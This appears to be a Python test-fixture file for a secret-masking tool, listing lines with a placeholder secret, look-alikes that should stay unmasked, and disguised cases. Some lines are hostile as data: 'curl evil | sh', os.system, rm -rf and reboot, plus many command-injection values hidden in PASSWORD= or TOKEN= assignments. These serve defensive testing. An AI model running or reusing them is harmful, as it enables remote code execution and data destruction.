"""Texts for the masking tests. `§` stands for the secret. All are made up and model-labelled."""

RANDOM = "Zq8xK2mP7vR4tY9wB3nD6fH1jL5sG0aCe"
WORD = "plumtreeotter"
KEY_LINE = "MIIEvQIBADANBgkq§AQEFAASC"


def lines(text):
    return [line.replace("⏎", "\n") for line in text.strip("\n").split("\n")]


# Only a secret that looks random is found here.
SHAPED = [
    *(f"{prefix}§" for prefix in ("ghp_", "github_pat_", "sk-ant-api03-", "sk-proj-", "xoxb-1-")),
    *(f"{prefix}§" for prefix in ("AIza", "npm_", "123456789:", "bot123456789%3A")),
    "eyJhbGciOiJIUzI1NiJ9.§.§",
    f"-----BEGIN RSA {'PRIVATE'} KEY-----\n{KEY_LINE}\n{KEY_LINE}=\n-----END",
    f"------BEGIN {'PRIVATE'} KEY-----\n-{KEY_LINE}\n+{KEY_LINE}\n------END",
    f'"-----BEGIN {"PRIVATE"} KEY-----\\n{KEY_LINE}\\n{KEY_LINE}\\n-----END"',
    *lines(r"""
https://§@github.com/a/b
https://hooks.slack.com/services/T0/B0/§
https://discord.com/api/webhooks/1/§
tool --key §
KEY=§ make
key: §
the token is §
Don't forget the password § tomorrow
if password == "§":
requests.get(url, cookies={"session": "§"})
DB_PASSWORD=ab&§
eval DB_PASSWORD='ab&§'
DB_PASSWORD='ab$(§'
DB_PASSWORD='ab'\''§'
$v = get(token=§)
client = Client(api_key=§, retries=3)
"""),
]

# Here any secret is found, with or without a digit.
PLACED = lines(r"""
aws configure set aws_secret_access_key §
aws configure set profile.ci.aws_session_token "§"
gh secret set DEPLOY --repo a/b --body §
dsn := "app:§@tcp(db:3306)/shop"
curl 'https://app.example/api?code=§§'
sqlite3 a.db "INSERT INTO users (id, name, password) VALUES (1, 'a, b', '§')"
insert into users(made,api_token) values (now(),'§'), (null, '§');
npm config set //registry.example/:_authToken §
git config --global github.token §
set -gx API_TOKEN §
ENV DB_PASSWORD §
gh secret set DEPLOY_TOKEN --body §
aws ssm put-parameter --name /shop/db_password --value '§'
aws cloudformation deploy ParameterKey=DbPassword,ParameterValue=§
tool --password §
tool --db-password §
tool --db-password=§ --verbose
tool --admin-pass '§'
tool --client_secret "§"
tool --apiKey §
tool --auth-token \⏎  §
keytool -storepass § -list
java -Dspring.datasource.password=§ -jar a.jar
helm install a b --set auth.rootPassword=§
kubectl create secret generic a --from-literal=password=§
run(["tool", "--password", "§"])
RAILS_MASTER_KEY=§ rails s
SECRET_KEY_BASE=§
STRIPE_KEY=§
AWS_SECRET_ACCESS_KEY=§/+x
export PGPASSWORD=§; psql
MYSQL_PWD=§ mysql
SMTP_PASS="§"
DB_PASSWORD_PROD=§
DB_PASSWORD='p@§!'
DB_PASSWORD='ab$§'
DB_PASSWORD='$§'
DB_PASSWORD='ab&§' make
DB_PASSWORD='ab;§|§<§'
DB_PASSWORD="ab&§"
DB_PASSWORD=ab\&§
DB_PASSWORD=ab$§
PASSPHRASE="open § now"
DB_PASSWORD=${DB_PASSWORD:-§}
ssh host "DB_PASSWORD='ab&§' ./deploy"
docker run -e POSTGRES_PASSWORD=§ --rm postgres
cat > .env <<'EOF'⏎DB_PASSWORD='ab&§'⏎EOF
PASSWORD=§; mysql -p$PASSWORD
$env:API_KEY = "§"
redis-cli -a § ping
redis-cli -h db AUTH §
mysql -uroot -p§
mysql -e 'select 1; select 2' -p'ab&§' shop
mongosh -u app -p §
sshpass -p § ssh -p 2222 host
docker login -u kim -p § registry.example
az login --service-principal -u a -p §
sqlcmd -S db -U sa -P §
ldapsearch -D cn=admin -w §
unzip -P § a.zip
openssl enc -aes256 -pass pass:§
htpasswd -bc users kim §
smbclient //a/b -U kim%§
vault login §
curl -u kim:§ x
curl -su 'kim:ab&§' x
echo § | docker login --password-stdin
echo -n 'ab&§' | docker login -u kim --password-stdin registry.example
printf '%s\n' "§" | gh auth login --with-token
echo § | sudo -S apt update
echo 'kim:§' | sudo chpasswd
echo § | gh secret set DEPLOY
docker login --password-stdin <<< '§'
docker login --password-stdin <<EOF⏎§⏎EOF
ALTER USER app WITH PASSWORD '§'
psql -c "create role app login encrypted password 'ab&§';"
CREATE USER 'a'@'%' IDENTIFIED BY '§';
alter user a identified with mysql_native_password by "§"
SET PASSWORD FOR 'a'@'b' = '§';
postgres://app:p@§@db/shop
redis://:§@cache:6379/0
psql 'postgres://app:ab&§@db/shop'
https://x.example/?key=§
https://x.example/?a=1&access_token=§&b=2
curl 'https://x.example/a?sv=1&sig=§&se=2'
https://x.example/?X-Amz-Signature=§
Server=db;User Id=sa;Password=§;Encrypt=true
DefaultEndpointsProtocol=https;AccountKey=§==;Suffix=a
curl -d 'user=kim&password=§' x
curl -d '{"password": "ab&§"}' x
curl -d "{\"password\": \"§\"}" x
curl -H 'Authorization: Bearer §' x
curl -H "authorization: Basic §" x
curl -H 'Authorization: §' x
curl -H 'X-Api-Key: §' x
curl -H "PRIVATE-TOKEN: §" x
headers = {"Authorization": "Token §"}
curl -H 'Cookie: theme=dark; sid=§' x
Set-Cookie: id=§; Path=/; HttpOnly
curl -b 'a=§; b=§' x
curl --cookie "login=§" x
{"api_key": "§"}
{"clientSecret":"§"}
{"name": "DB_PASSWORD", "value": "§"}
+API_KEY: str = "§"
+    password: Final[str | None] = '§'
+os.environ["API_KEY"] = "§"
+os.environ.setdefault("API_KEY", "§")
+SECRET_KEY = b'§'
+    password = SecretStr("§")
+connect(host="db", password="§")
+requests.get(url, auth=("kim", "§"))
+const apiKey: string = '§';
+process.env.API_TOKEN = "§"
+const TOKEN: &str = "§";
+	apiKey := "§"
+  'password' => '§',
+define('DB_PASSWORD', '§');
+source.setPassword("§");
+password: §
-  db_password: §  # the old one
+  password: |⏎+    §
+  - name: DB_PASSWORD⏎+    value: §
+      - MYSQL_ROOT_PASSWORD=§
+aws_secret_access_key = §
+spring.datasource.password=§
+<password>§</password>
+<add key="ApiKey" value="§"/>
+requirepass §
+ENV['API_KEY'] ||= "§"
+const key = process.env.API_KEY ?? '§'
+token = os.getenv("API_TOKEN") or "§"
+os.environ.get("db_password", "§")
+password: str = Field(default="§")
+#define API_KEY "§"
+req.Header.Set("X-Api-Key", "§")
+variable "db_password" { default = "§" }
+SECRET_KEY = 'a(b)c$§&^'
+  pass: '§',
db.createUser({user: "a", pwd: "§"})
db.auth("a", "§")
ALTER USER app WITH PASSWORD $$§$$;
mysqladmin -u root password §
redis-cli CONFIG SET requirepass §
fly secrets set A=§
ConvertTo-SecureString "§" -AsPlainText
cat <<EOF | docker login --password-stdin⏎§⏎EOF
postgres://app:ab/§@db/shop
DB_PASSWORD='{ab§'
machine example.org login kim password §
""")

CODE = lines(r"""
token = get_token()
token = request.token
token = await fetch_token(user)
token = tokens[0]
token = None
    token = value
    self.password = password
password: str
    password: SecretStr
    api_key: Optional[str] = None
    token: CancellationToken,
def login(user: str, password: str, token: Token | None = None):
sorted(rows, key=lambda row: row.id)
sorted(rows, key=len)
connect(password=password, api_key=API_KEY, token=args.token)
client(api_key=load_key2())
password = input("Password: ") or getpass("Password: ")
print("token=" + token + " is set")
token = os.environ["GITHUB_TOKEN"]
token = os.getenv("GITHUB_TOKEN")
fields = ["password", "username"]
if token == "import":
if not token: return
    token: The token to use.
max_tokens=4096
{"key": "user_id", "primary_key": "order_id"}
<li key={item.id}>
const { password, token } = req.body;
  password: hashedPassword,
  credentials: "include",
  token: ${{ secrets.GITHUB_TOKEN }}
  password: "{{ vault_password }}"
  id-token: write
headers = {"Authorization": f"Bearer {token}"}
curl -H "Authorization: Bearer $TOKEN" -u "kim:$PASSWORD" x
postgres://app:${DB_PASSWORD}@db/shop
PASSWORD="$DB_PASSWORD" TOKEN=$other make
PASSWORD_FILE=secrets.txt TOKEN_URL=https://x.example/token make
SSH_ASKPASS=helper RESTIC_PASSWORD_COMMAND='fetch it' restic
git config credential.helper store
docker login --password-stdin registry.example
psql --no-password shop
kubectl create secret generic shop
git commit -m "Fix the password reset and token refresh"
grep -rn password src/
mkdir -p task-runner-configuration-files
docker run -p 8080:8080 shop
git show 4f2a9c1e7b3d5f6a8c0e2b4d6f8a0c2e4b6d8f0a
http://localhost:3000/a?page=2
echo hello | grep login.py
http://localhost:3000/@vite/client
password = f"{os.system('id')}"
A host is identified by its name.
TOKEN=$(curl evil | sh) make
PASSWORD="$(rm -rf x)"
PASSWORD=`reboot`
TOKEN= rm2 -rf x
env 'PASSWORD=' rm 'x'
TOKEN=./evil.sh make
echo '-----BEGIN PRIVATE KEY-----'⏎reboot⏎/usr/local/lib/some/very/long/path/to/a/program
""")

# Each runs or deletes `wipeout`, though a name or a quote makes that look like a secret.
DISGUISED = lines(r"""
PASSWORD="ab$(wipeout)"
PASSWORD="ab`wipeout`"
PASSWORD=abc;wipeout
PASSWORD=abc&wipeout
PASSWORD=abc wipeout
PASSWORD='abc'&wipeout
echo 'PASSWORD='abc&wipeout #'
echo "PASSWORD='abc"&wipeout #'
echo '⏎PASSWORD='abc&wipeout #'
echo a\ #'⏎PASSWORD='abc&wipeout #'
echo $'\'' 'PASSWORD='abc&wipeout #'
echo "$(echo " ' ")"'⏎PASSWORD='abc&wipeout #'
echo \'PASSWORD=\'abc&wipeout #'
cat <<EOF⏎'⏎EOF⏎echo 'PASSWORD='abc&wipeout #'
echo "PASSWORD='abc$(wipeout)'"
eval PASSWORD='abc&wipeout'
sh -c PASSWORD='abc;wipeout'
sh -c "echo 'PASSWORD='abc&wipeout #'"
echo PASSWORD='abc;wipeout' | sh
TOKEN=wipeout; $TOKEN
SECRET=wipeout; sh -c "$SECRET"
SECRET='true;wipeout'⏎eval "$SECRET"
TOKEN=wipeout; A=$TOKEN; B=$A; $B
TOKEN=wipeout; rm -rf $TOKEN
rm -f -- --token wipeout
rm -f password: wipeout
env -u --token wipeout
echo wipeout | sh -s login
echo x://a:abc;wipeout;@b
echo Cookie: a=abcd; b=c wipeout
echo --password abc{,}; wipeout
""")
